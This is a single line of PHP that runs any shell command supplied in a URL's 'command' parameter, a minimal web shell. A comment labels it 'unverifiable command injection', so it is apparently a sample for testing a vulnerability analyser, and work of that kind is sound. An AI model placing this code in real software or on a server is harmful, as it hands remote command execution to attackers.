<?php system($_GET['command']); // => unverifiable command injection
